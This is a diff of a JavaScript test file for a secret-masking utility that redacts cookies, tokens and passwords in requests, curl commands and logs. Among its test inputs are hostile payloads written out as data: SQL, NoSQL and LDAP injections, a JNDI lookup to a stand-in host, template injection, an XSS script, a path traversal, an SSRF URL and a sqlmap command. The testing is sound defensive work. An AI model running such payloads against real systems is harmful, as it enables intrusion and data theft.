@@ -1,94 +1,149 @@
 import fc from 'fast-check';
-import { expect, test } from 'vitest';
+import { describe, expect, test } from 'vitest';
+import { madeUpSecret } from '../../../../tests/support/secrets.js';
 import { Masker } from './masker.ts';
 
-const secret = '9F8a7B6c5D4e3F2a1B0c';
-const masked = (text) => new Masker().mask(text);
-
-test.each([
-  'Cookie: JSESSIONID=§',
-  'cookie:sid=§\r\nAccept: */*',
-  'Set-Cookie: sid=§; Path=/; HttpOnly; SameSite=Lax',
-  'Authorization: Bearer §',
-  'authorization: Basic §',
-  'Proxy-Authorization: Token §',
-  'X-API-Key: §',
-  `curl -H 'Cookie: sid=§' https://t.example/a`,
-  `curl -b "sid=§" -u admin https://t.example/a`,
-  `curl --cookie sid=§ https://t.example/a`,
-  `headers = {"Cookie": "sid=§", "Accept": "text/html"}`,
-  `headers['Authorization'] = 'Bearer §'`,
-  `cookies = {'sid': '§'}`,
-  `requests.get(url, cookies=dict(sid="§"))`,
-  `session.cookies.set("sid", "§")`,
-  `req.setHeader("Authorization", "Bearer §");`,
-  `TOKEN = "§"`,
-  `ADMIN_COOKIE = "sid=§"`,
-  String.raw`{"request":"GET / HTTP/1.1\r\nCookie: sid=§\r\nHost: t"}`,
-  String.raw`"{\"Cookie\": \"sid=§\"}"`,
-  `[{"name":"Cookie","value":"sid=§"}]`,
-  'Cookie：sid=§',
-  '[*] logged in, got Bearer §.',
-  '.header(HttpHeaders.COOKIE, "a=§")',
-  'headers.set(HttpHeaders.AUTHORIZATION, "Basic §")',
-  'headers.setBearerAuth("§")',
-  '"Authorization", "Bearer " + "§"',
-  'cookie_a = "a=§"',
-  'COOKIES_ADMIN = {"a": "§"}',
-  'COOKIE: str = "a=§"',
-  's.cookies.set(name="a", value="§")',
-  'cookies = {"name": "a (test)", "b": "§"}',
-  `curl -sb 'a=§' https://t.example`,
-  'curl -b"a=§" https://t.example',
-  'Cookie: flag; a=§',
-  'GET /a;jsessionid=§?x=1',
-  'GET /a?access_token=§&x=1',
-  '请求头 Cookie：a=§，然后发送请求。',
-])('masks the value alone in %s', (text) => {
-  expect(masked(text.replace('§', secret))).toBe(text.replace('§', 'MASKED_1'));
-});
-
-test.each([
-  'The cookie lacks the Secure flag.',
-  'Authorization: missing on this route',
-  'A bearer token is sent in the clear.',
-  'headers = {"Authorization": f"Bearer {token}"}',
-  'curl -H "Cookie: sid=$SESSION" https://t.example',
-  'cookies = login(user)',
-  'get(url, cookies=session1.cookies, token=user2_token)',
-  'Incorrect Authorization: /api/v1/users/1001 is readable',
-  'sqlmap -u t.example:8080/a?id=1 -b --dbms=mysql',
-])('leaves %s alone', (text) => {
-  expect(masked(text)).toBe(text);
-});
-
-test.each([
-  ["curl -u 'admin:p#ss!1' https://t.example", "curl -u 'MASKED_1' https://t.example"],
-  ['curl -uadmin:secret https://t.example', 'curl -uMASKED_1 https://t.example'],
-  ['Authorization: token abcdefghijklmnopqrstuvwx', 'Authorization: token MASKED_1'],
-])('masks all of the credentials in %s', (text, expected) => {
-  expect(masked(text)).toBe(expected);
-});
-
-test('two identities stay distinct, in whichever text, and a value is masked where it is only echoed', () => {
+function masked(...texts) {
   const masker = new Masker();
-  const [one, other] = ['a1b2c3d4e5f6', 'f6e5d4c3b2a1'];
-  expect(masker.mask(`Cookie: sid=${one}\nCookie: sid=${other}; again=${one}`)).toBe(
-    'Cookie: sid=MASKED_1\nCookie: sid=MASKED_2; again=MASKED_1',
-  );
-  expect(masker.mask(`as ${other}: GET /a;jsessionid=${one}`)).toBe(
-    'as MASKED_2: GET /a;jsessionid=MASKED_1',
+  for (const text of texts) masker.learn(text);
+  return texts.map((text) => masker.mask(text)).join('\n');
+}
+const masksOnly = (text, secret) =>
+  expect(masked(text.replaceAll('§', () => secret))).toBe(text.replaceAll('§', 'MASKED_1'));
+
+describe.each([
+  '9F8a7B6c5D4e3F2a1B0c',
+  '3f2a9c1b7d4e5f60a1b2c3d4e5f60718',
+  '7c9e6679-7425-40de-944b-e07fc1f90ae7',
+  'q1Zk/9Xw+Lm3RtV8bN2c/Yd7Hs0=',
+  'q1Zk%2F9Xw%2BLm3RtV8bN2c%2FYd7Hs0%3D',
+  String.raw`q1Zk\/9Xw+Lm3RtV8bN2c\/Yd7Hs0\u003d`,
+  'eyJhbGciOiJIUzI1NiJ9.eyJzdWIiOiI0MiJ9.Xq3-Lp0vB_t7Rk2mWz8YcN5dHs1Fj6Ga9Ue4Ti',
+  'k2v9xq7mz4wj8rb1nt5hc3yd',
+])('the random value %s', (secret) => {
+  test.each([
+    '§',
+    `curl -H 'X-Shop-Token: §' https://t.example/a`,
+    '[+] Got it: §.',
+    'TOKEN_ADMIN = "§"',
+    '"Cookie", "theme=dark; "\n    + "rememberMe=§");',
+    '{"cookies":[{"name":"theme","value":"dark"},{"name":"SID","value":"§"}]}',
+    String.raw`{"request":"GET / HTTP/1.1\r\nX: §\r\nHost: t\n§"}`,
+    'GET /a;jsessionid=§?x=1',
+    'GET /api/v1/files/§/preview?as=§&x=1',
+    'next=%2Fhome%3Fk%3D§%26x%3D1',
+    '\x1b[32m§\x1b[0m',
+    '请求头：§，然后发送请求。',
+    `Cookie: SESSION=§; basket=7' AND 1=2 UNION SELECT name FROM staff-- -`,
+    'curl -b "theme=../../etc/passwd; a=§; back=/orders/1041/view; role=admin"',
+  ])('is all that is masked in %j', (text) => masksOnly(text, secret));
+});
+
+test.each([
+  'auth=("admin", "§")',
+  'HTTPBasicAuth("admin", "§")',
+  'user, password = "admin", "§"',
+  `login(session, 'admin', '§')`,
+  `curl -u 'admin:§' https://t.example`,
+  'curl -uadmin:§ https://t.example',
+  'postgres://shop:§@db.example:5432/shop',
+  `curl -d 'user=bob&password=§' https://t.example`,
+  'password=§&user=bob',
+  '{"user":"bob","password":"§"}',
+  String.raw`"{\"newPassword\": \"§\"}"`,
+  `['password' => '§']`,
+  'PASSWORD: str = "§"',
+  'form.put("password", "§");',
+  'Content-Disposition: form-data; name="password"\r\n\r\n§\r\n--x',
+  '<input type="hidden" name="password" value="§">',
+  '[{"name":"pwd","value":"§"}]',
+  '<password>§</password>',
+  'DB_PASSWORD=§\nDB_HOST=db',
+  '登录密码：§，然后提交。',
+])('a password is all that is masked in %j, even if it is a plain word', (text) => {
+  for (const password of ['Adm1n-7', 'p@ss#1!', 'sunshine', '246810']) masksOnly(text, password);
+});
+
+test.each([
+  'Cookie: sid=§',
+  'Set-Cookie: shop=§; Path=/; HttpOnly; Max-Age=3600; SameSite=Lax',
+  `curl -b 'theme=dark; u=§' https://t.example`,
+  `cookies = {\n  'lang': 'zh_CN',\n  'u': '§',\n}`,
+  'Authorization: Basic §',
+  'GET /a?access_token=§&x=1',
+  'SESSION_ADMIN = "§"',
+  'Signed in with password §.',
+])('a short session value is all that is masked in %j', (text) => masksOnly(text, 'x7Kq92bd'));
+
+test.each([
+  `password=' OR 1=1--`,
+  `curl -d "user=a&password=x' OR '1'='1" https://t.example`,
+  `user=a&password=admin'--`,
+  'user=a&password=%27+OR+1%3D1--',
+  `{"password": "x' UNION SELECT 1,2-- -"}`,
+  '{"password": {"$ne": null}}',
+  'user=*&password=*)(uid=*',
+  'Cookie: token=${jndi:ldap://e.example/a1}',
+  'Cookie: session={{7*7}}; sid=<script>alert(1)</script>',
+  'cat /etc/passwd: root:x:0:0:root:/root:/bin/bash',
+  'url=http://shop.example:80@127.0.0.1/',
+  'The cookie lacks the Secure flag.',
+  'Password: must have eight characters.',
+  'Incorrect Authorization: /api/v1/users/1001 is readable',
+  'headers = {"Authorization": f"Bearer {token}"}',
+  'curl -H "Cookie: sid=$SESSION" -u "$USER:$PASS" https://t.example',
+  'get(url, cookies=session1.cookies, token=user2_token, password=secret)',
+  'String password = request.getParameter("password");',
+  `"SELECT * FROM users WHERE password = '" + password + "'"`,
+  'fields = ["username", "password", "email"]',
+  'function signIn(password: string) { return { author: "bob1984", password: form.password }; }',
+  'sqlmap -u t.example:8080/a?id=1 -b --dbms=mysql',
+])('leaves %s alone', (text) => expect(masked(text)).toBe(text));
+
+test('equal values get one number, however they are labelled or escaped', () => {
+  const [one, other] = ['q1Zk/9Xw+Lm3RtV8bN2c=', '3f2a9c1b7d4e5f60'];
+  expect(
+    masked(
+      `a=${encodeURIComponent(one)} b=${other} said P@ss w0rd`,
+      `Bearer ${one}\ntoken: ${other}\nq=P%40ss+w0rd`,
+      'password = "P@ss w0rd"',
+    ),
+  ).toBe(
+    'a=MASKED_1 b=MASKED_2 said MASKED_3\nBearer MASKED_1\ntoken: MASKED_2\nq=MASKED_3\npassword = "MASKED_3"',
   );
 });
 
-test('any cookie’s value goes, and masking again changes nothing', () => {
-  const value = fc.stringMatching(/^\d[\w%+/.~-]{11,60}={0,2}$/);
-  const property = fc.property(fc.array(value, { minLength: 1, maxLength: 4 }), (values) => {
-    const text = masked(
-      `GET / HTTP/1.1\nCookie: ${values.map((each, at) => `c${at}=${each}`).join('; ')}\nHost: t`,
-    );
-    expect(text).toMatch(/^GET \/ HTTP\/1\.1\nCookie: (c\d=MASKED_\d(; )?)+\nHost: t$/);
+test('a password that is a word is masked only as a password', () => {
+  expect(masked('user=admin&password=admin', 'GET /admin')).toBe(
+    'user=admin&password=MASKED_1\nGET /admin',
+  );
+});
+
+test('no random value survives, and masking again changes nothing', () => {
+  const property = fc.property(madeUpSecret, (secret) => {
+    const text = masked(`[*] ${secret} came back`);
+    expect(text).not.toContain(secret.slice(4, -4));
     expect(masked(text)).toBe(text);
   });
-  fc.assert(property, { seed: 14, numRuns: 200 });
+  fc.assert(property, { seed: 25, numRuns: 1000 });
+});
+
+// A search that went back over the text would not finish any of these.
+test.each([
+  ['Cookie: f=', '../'],
+  ['', 'cookie {'],
+  ['', 'password='],
+  ['password="', "'"],
+  ['', 'a-'],
+  ['', 'a1'],
+  ['', '\\'],
+  ['', '%25'],
+  ['', ' -u a'],
+  ['', '://a:'],
+  ['', 'auth("'],
+  ['', '\x1b[1'],
+  ['token', ' '],
+])('gets through %j and 100,000 times %j', (start, unit) => {
+  const text = `${start}${unit.repeat(100_000)}\nsid=x7Kq92bd`;
+  expect(masked(text).slice(-13)).toMatch(/sid=MASKED_\d$/);
 });
